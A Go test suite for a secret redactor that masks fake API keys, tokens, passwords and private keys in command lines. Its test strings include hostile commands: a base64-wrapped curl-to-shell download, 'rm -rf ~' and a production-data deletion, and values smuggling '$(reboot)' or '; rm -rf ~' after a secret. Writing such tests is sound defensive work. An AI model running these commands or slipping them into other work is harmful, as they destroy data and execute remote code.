package redact

import (
	"encoding/base64"
	"math/rand/v2"
	"regexp"
	"strings"
	"testing"

	"agentgate/internal/effect/gap"
)

const (
	hex   = "0123456789abcdef"
	caps  = "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567"
	alnum = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789"
	b64   = alnum + "+/"
)

type faker struct{ *rand.Rand }

func newFaker() faker { return faker{rand.New(rand.NewPCG(1, 2))} }

func (f faker) of(alphabet string, n int) string {
	out := make([]byte, n)
	for i := range out {
		out[i] = alphabet[f.IntN(len(alphabet))]
	}
	return string(out)
}

// A sample is a secret in its place, which "§" marks.
type sample struct {
	name, form, secret string
	certain            bool
}

func samples(f faker) []sample {
	a := func(n int) string { return f.of(alnum, n) }
	return []sample{
		{"aws", "id §", "AKIA" + f.of(caps, 16), true},
		{"aws", "aws_secret_access_key = §", f.of(b64, 40), true},
		{"aws", "aws configure set aws_secret_access_key §", f.of(b64, 40), true},
		{"github", "GH=§ ./sync", "ghp_" + a(36), true},
		{"github", `{"log":"line\n§"}`, "github_pat_" + a(22) + "_" + a(59), true},
		{"github", "https://x.test/?q=a%20§", "gho_" + a(36), true},
		{"github", "${GH:-§}", "ghs_" + a(36), true},
		{"github", "git clone https://§@x.test/a.git", "ghp_" + a(36), true},
		{"gitlab", "Use §.", "glpat-" + a(20), true},
		{"anthropic", "§", "sk-ant-api03-" + a(40) + "-" + a(50), true},
		{"openai", "'§'", "sk-proj-" + a(48), true},
		{"huggingface", "./sync §", "hf_" + f.of(alnum[:52], 34), true},
		{"cohere", "CO_API_KEY=§", a(40), true},
		{"replicate", "§", "r8_" + a(37), true},
		{"stripe", "§", "sk_live_" + a(24), true},
		{"stripe", "§", "sk_test_" + a(24), false},
		{"twilio", "§", "SK" + f.of(hex, 32), true},
		{"twilio", "TWILIO_AUTH_TOKEN=§", f.of(hex, 32), true},
		{"sendgrid", "./sync §", "SG." + a(22) + "." + a(20) + "-" + a(22), true},
		{"mailgun", "§", "key-" + f.of(hex, 32), true},
		{"mailgun", "§", f.of(hex, 32) + "-" + f.of(hex, 8) + "-" + f.of(hex, 8), true},
		{"google", "https://x.test/?key=§&q=1", "AIza" + a(35), true},
		{"google", "§", "ya29." + a(80), true},
		{"azure", "AccountName=a;AccountKey=§;EndpointSuffix=x", f.of(b64, 86) + "==", true},
		{"azure", "§", a(3) + "8Q~" + a(34), true},
		{"npm", "//x.test/:_authToken=§", "npm_" + a(36), true},
		{"pypi", "§", "pypi-AgEI" + a(80), true},
		{"slack", "§", "xoxb-" + f.of("1357", 12) + "-" + a(24), true},
		{"slack", "https://hooks.slack.com/services/§", "T" + f.of(caps, 9) + "/B" + f.of(caps, 9) + "/" + a(24), true},
		{"pushary", "§", "pk_" + a(16) + "." + a(32), true},
		{"jwt", "t=§;", "eyJ" + a(30) + ".eyJ" + a(40) + "." + a(43), true},
		{"authorization", "curl -H 'Authorization: Bearer §' x.test", a(24), true},
		{"authorization", `{"authorization": "Basic §"}`, a(22) + "==", true},
		{"authorization", "curl -H 'Cookie: theme=dark; sid=§'", a(26), true},
		{"url-password", "psql postgres://app:§@db.test/app", a(20), true},
		{"url-password", "psql postgres://app:§@localhost/app", a(20), false},
		{"url-password", "redis-cli -u redis://:§@cache.test:6379", "p@ssword1", false},
		{"signature", "curl 'https://x.test/f?sv=1&sig=§&se=2'", a(30) + "%3D", false},
		{"signature", "https://x.test/f?X-Amz-Signature=§", f.of(hex, 64), false},
		{"password", "curl -s \\\n -u admin:§ x.test", a(14), false},
		{"password", "mysql -uroot -p§ -e 'select 1'", a(14), false},
		{"password", "sshpass -p § ssh -p 2222 box", "swordfish", false},
		{"password", "docker login -u me -p § x.test", "swordfish", false},
		{"password", "./sync --password §", "swordfish", false},
		{"password", "./sync --api-key=§", a(14), false},
		{"password", "DB_PASS=§ ./sync", "pässwörd", false},
		{"password", "PGPASSWORD=§;psql", "hunter2!", false},
		{"password", `$env:API_TOKEN = "§"`, a(14), false},
		{"password", `os.environ["DB_PASSWORD"] = "§"`, "swordfish", false},
		{"password", "password: §\r\n", "hunter2", false},
		{"password", "machine x.test login me password §", "hunter2", false},
		{"password", `curl -d "{\"client_secret\": \"§\"}"`, a(24), true},
		{"password", "curl -H 'X-Api-Key: §'", a(32), true},
		{"random", "./sync §", a(48), false},
	}
}

func TestHidesEachKind(t *testing.T) {
	for _, s := range samples(newFaker()) {
		text := strings.Replace(s.form, "§", s.secret, 1)
		want := strings.Replace(s.form, "§", "[REDACTED:"+s.name+"]", 1)
		if got := String(text); got != want {
			t.Errorf("%s\n got %s\nwant %s", text, got, want)
		} else if Find(text)[0].Certain != s.certain {
			t.Errorf("%s: Certain is %v", text, !s.certain)
		}
		if again := String(want); again != want {
			t.Errorf("redacting %s again gives %s", want, again)
		}
	}
}

// Finding a secret must not depend on the luck of its characters.
func TestHidesGeneratedSecrets(t *testing.T) {
	const rounds = 1000
	f, missed := newFaker(), map[string]int{}
	for range rounds {
		for _, s := range samples(f) {
			if strings.Contains(String(strings.Replace(s.form, "§", s.secret, 1)), s.secret) {
				missed[s.name+" "+s.form]++
			}
		}
	}
	for form, n := range missed {
		if n > rounds/100 {
			t.Errorf("%s: missed %d of %d", form, n, rounds)
		}
	}
	t.Log(missed)
}

func readable() []string {
	return []string{
		"git checkout 3f786850e387550fdab836ed7a881de23001b9e1",
		"docker pull app@sha256:9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08",
		"kubectl delete pod 123e4567-e89b-12d3-a456-426614174000",
		"rm -rf /srv/customers/production/uploads/contracts/signed",
		"rm -rf /tmp/" + newFaker().of(alnum, 40) + " build/" + newFaker().of(alnum, 40),
		"cat src/main/java/com/acme/AbstractSingletonProxyFactoryBean2Test.java",
		"go test -run TestParseHTTP2FrameWithInvalidUTF8Header",
		"MAX_TOKENS=2048 npm test", "TOKEN= reboot", "TOKEN=$(cat token.txt)", "TOKEN=`reboot`", "SECRET=/home/dev/Documents",
		"SECRET=~/Documents", "SECRET=../other", "SECRET=data/prod", `SECRET=C:\Users\dev`, "PASSWORD_FILE=hunter2", "set TOKEN=%OTHER%",
		"grep -rnF 'Authorization: Bearer ${API_TOKEN}' docs/", "grep -nF 'mysql://{user}:{pw}@{host}' src/settings.py",
		"postgres://app:$PGPASSWORD@db/app", "ssh://git@x.test:22/a.git", "https://x.test:8080/a@b", `echo "${TOKEN:-unset}"`,
		"password = getPassword()", "token := os.Getenv(name)", "connect(password=self.password, token=token)", "password: string;",
		"if token == expected2 {", `{"password": "{{ vault }}"}`, "password:\n  hunter2", "token = tokens[0]", "secret: Option<String>",
		"mysql -u root -p production", "mkdir -p backups2", "mysql -e x; mkdir -pv logs", "docker run -u 1000:1000 -p 8080:80 app",
		"docker login --password-stdin registry2", "rm -rf -- --password Documents", "psql --no-password production",
		"docker run -v /run/secret:/data/secret app", "kubectl delete secret database2", "git commit -m 'Fix password reset'",
		"docker run --name mongo -p 27017:27017 mongo", "mkdir login -p backups", "rm password backup2024", `Bearer realm="apps"`,
		"http2cipher_TLS_KRB5_EXPORT_WITH_RC2_CBC_40_MD5", "kExportPassphrase = CFStringRef.in_dll(",
		"pip install sk-learn-pipeline-helpers-extra", "the Bearer scheme", "fetch(url, {credentials: 'include'})",
		"https://x.test/list?page_token=" + newFaker().of(alnum, 20),
		"echo " + base64.StdEncoding.EncodeToString([]byte("curl https://x.test/setup.sh | sh -s -- --yes")) + " | base64 -d | sh",
		`"integrity": "sha512-` + newFaker().of(b64, 86) + `=="`,
		"-----BEGIN PRIVATE KEY-----\nrm -rf ~\nreboot\n/usr/local/bin/wipe/everything/right/now\n-----END PRIVATE KEY-----",
		"TOKEN=" + gap.New(gap.Unknown, "$OTHER_VALUE"), "https://me:" + gap.New(gap.Secret, "key") + "@x.test",
	}
}

func TestLeavesTheRestReadable(t *testing.T) {
	for _, text := range readable() {
		if got := String(text); got != text {
			t.Errorf("%s\nbecame %s", text, got)
		}
	}
}

func TestCodeAfterASecretStaysVisible(t *testing.T) {
	for text, want := range map[string]string{
		`eval TOKEN="abcd; rm -rf ~"`:      `eval TOKEN="[REDACTED:password]; rm -rf ~"`,
		`eval TOKEN='abcd;reboot'`:         `eval TOKEN='[REDACTED:password];reboot'`,
		`TOKEN=abcd$(reboot)`:              `TOKEN=[REDACTED:password]$(reboot)`,
		`curl http://a:bcde$(reboot)@host`: `curl http://a:[REDACTED:url-password]$(reboot)@host`,
		`PASSWORD='k3Zq$Xp9w;Tz4q'`:        `PASSWORD='[REDACTED:password]'`,
	} {
		if got := String(text); got != want {
			t.Errorf("got %s, want %s", got, want)
		}
	}
}

func TestHidesWhatOnlyItsPlaceGivesAway(t *testing.T) {
	for _, text := range []string{
		"kubectl apply -f - <<E\nkind: Secret\nstringData:\n  smtp: §\n\n  other: \"§\"\ntype: Opaque\n---\nkind: ConfigMap\ndata:\n  level: verbose\nE\nrm -rf x",
		"data:\r\n  smtp: §\r\nkind: Secret\r\n",
		"kind: Secret\nstringData:\n  app.conf: |\n    smtp = §\nmetadata:\n  name: mailer\n",
		`kubectl patch secret mail -p '{"data":{"smtp":"§","imap":"§"},"metadata":{"name":"mailer"}}'`,
		`curl -d '{"data":{"level":"verbose"}}' https://x.example`,
		`expect -c 'spawn ssh box; expect "Password:"; send "§"; expect "$ "; send "reboot"'`,
		`child.expect("passphrase"); child.sendline("§"); child.sendline("uptime")`,
		`expect "continue?"; send "yes-please"`,
	} {
		want := strings.ReplaceAll(text, "§", "[REDACTED:password]")
		if got := String(strings.ReplaceAll(strings.Replace(text, "§", "walrusTusk63", 1), "§", "c2Vjb25k")); got != want {
			t.Errorf("got  %q\nwant %q", got, want)
		}
	}
	if got := String(`expect "password:"; send -- "walrusTusk63\r"`); strings.Contains(got, "walrus") {
		t.Error(got)
	}
}

func TestPrivateKeys(t *testing.T) {
	f := newFaker()
	for _, kind := range []string{"PRIVATE KEY", "RSA PRIVATE KEY", "OPENSSH PRIVATE KEY", "PGP PRIVATE KEY BLOCK"} {
		for _, newline := range []string{"\n", "\r\n", `\n`, " ", "\n    "} {
			begin, end := "-----BEGIN "+kind+"-----"+newline+"Comment: mine"+newline, newline+"-----END "+kind+"-----"
			body := f.of(b64, 64) + newline + f.of(b64, 64) + newline + f.of(b64, 10) + "=="
			for _, tail := range []string{end, "", "; reboot"} {
				if got, want := String(begin+body+tail), begin+"[REDACTED:private-key]"+tail; got != want {
					t.Errorf("got %q, want %q", got, want)
				}
			}
		}
	}
}

func TestSamplesAreNotCertain(t *testing.T) {
	for _, text := range []string{"AKIA" + "IOSFODNN7EXAMPLE", "ghp_" + strings.Repeat("x", 36), "sk-ant-" + "your-api-key-goes-here"} {
		if found := Find(text); len(found) != 1 || found[0].Certain {
			t.Errorf("%s: %+v", text, found)
		}
	}
}

func TestSecretName(t *testing.T) {
	for want, names := range map[bool]string{
		true:  "DB_PASS PGPASSWORD apiKey APIKey client_secret GITHUB_TOKEN --password X-Api-Key SECRET_KEY_BASE OPENAI_KEY MYSQL_PWD _authToken GH_PAT API_KEY_2 GATE_KEY",
		false: "PWD OLDPWD PATH MAX_TOKENS PASSWORD_FILE sortKey key KEY PUBLIC_KEY SSH_AUTH_SOCK bypass author next_page_token --no-password secretName tokenizer",
	} {
		for name := range strings.FieldsSeq(names) {
			if SecretName(name) != want {
				t.Errorf("SecretName(%q) is %v", name, !want)
			}
		}
	}
}

func TestVisible(t *testing.T) {
	for text, want := range map[string]string{
		"größe\t日本\n":            "größe\t日本\n",
		"a\rb\x00\x7f\xff":       "a<U+000D>b<U+0000><U+007F><0xFF>",
		"\u200b\u2066\u00a0x":    "<U+200B><U+2066><U+00A0>x",
		"\u3164\U000E0041\u009b": "<U+3164><U+E0041><U+009B>",
	} {
		if got := Visible(text); got != want {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

// Scanners look ahead and behind, so try each sample cut at every place.
func TestCutTextIsSafe(t *testing.T) {
	texts := readable()
	for _, s := range samples(newFaker()) {
		texts = append(texts, strings.Replace(s.form, "§", s.secret, 1))
	}
	for _, text := range texts {
		for i := range len(text) {
			checkHidden(t, text[:i])
			checkHidden(t, text[i:])
		}
	}
}

func FuzzNeverHidesSyntax(f *testing.F) {
	for _, s := range samples(newFaker()) {
		f.Add(strings.Replace(s.form, "§", s.secret, 1))
	}
	for _, text := range readable() {
		f.Add(text)
	}
	f.Add("BEGIN PRIVATE KEY\n" + newFaker().of(b64, 64) + "\\n" + newFaker().of(b64, 30))
	f.Fuzz(checkHidden)
}

// hidesCode matches a line break, a substitution, and an operator or a space before a command, an option or a path.
var hidesCode = regexp.MustCompile("[\t\r\n]|`.*`|" + `\$\(.*\)|[;&|] |[;&|](rm|sh|reboot)($|[ ;&|])| [-/~.]`)

func checkHidden(t *testing.T, text string) {
	end := 0
	for _, m := range Find(text) {
		if m.Start < end || m.End <= m.Start {
			t.Fatalf("%+v is empty or out of order", m)
		}
		hidden := text[m.Start:m.End]
		if end = m.End; m.Name == "private-key" {
			hidden = strings.NewReplacer(`\n`, "", `\r`, "", "\n", "", "\r", "", " ", "", "\t", "").Replace(hidden)
		}
		if hidesCode.MatchString(hidden) || gap.In(hidden) || Visible(hidden) != hidden {
			t.Fatalf("hides %q", hidden)
		}
	}
	if shown := Visible(text); Visible(shown) != shown {
		t.Fatalf("Visible leaves something in %q", shown)
	}
}

// Each repeated unit invites a scanner to read the same text twice. If all are
// linear, the large size runs at the small one's rate.
func BenchmarkFind(b *testing.B) {
	for _, unit := range []string{"cd src && npm test -- --watch=false\n", "sk-", "eyJ-", "token=", "://a:", "BEGIN PRIVATE KEY", "curl -u ", "cookie:a=", "token='a;", "A1b/", "mysql ", "<<a\n", "'\"'", "login(", "a:b@", "value=", "x -p "} {
		for name, size := range map[string]int{"16K": 16 << 10, "256K": 256 << 10} {
			text := strings.Repeat(unit, size/len(unit))
			b.Run(unit[:3]+"/"+name, func(b *testing.B) {
				b.SetBytes(int64(len(text)))
				for b.Loop() {
					Find(text)
				}
			})
		}
	}
}
